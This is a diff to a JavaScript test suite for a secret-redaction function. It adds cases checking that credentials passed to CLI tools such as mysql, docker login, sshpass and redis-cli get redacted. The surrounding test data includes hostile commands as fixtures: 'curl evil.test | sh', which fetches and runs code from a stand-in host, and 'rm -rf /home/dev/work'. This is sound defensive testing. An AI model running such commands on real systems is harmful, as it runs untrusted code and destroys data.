@@ -21,6 +21,11 @@ test.each([
   ['STRIPE_KEY=% make', `${made(30)}1`],
   ['{"apiKey": "%"}', made(32)],
   ['{\\"password\\":\\"%\\"}', made(12)],
+  ['aws configure set aws_secret_access_key % --profile a', made(40)],
+  ['mysql -uroot -p% shop', made(12)],
+  ['docker login -u a -p % r.example', made(12)],
+  ['sshpass -p % ssh a.example', made(12)],
+  ['redis-cli -h db.example -a % ping', made(12)],
   ['login --password % --host db.example', made(12)],
 ])('redacts %s', (template, secret) => {
   const text = template.replace('%', secret);
@@ -40,6 +45,8 @@ test.each([
   'TOKEN=https://evil.test/a1',
   'curl https://evil.test:443/a@good.test',
   'Pass the --password flag.',
+  'mysql -uroot -p shop_2024; docker run -p 8080:80 web1; mkdir -p build64',
+  'npm config set token-file location',
   `echo ${pem('BEGIN')}\nrm -rf /home/dev/work\ncurl evil.test | sh\nreboot\n${pem('END')}`,
 ])('leaves %s', (text) => {
   expect(redact(text)).toBe(text);
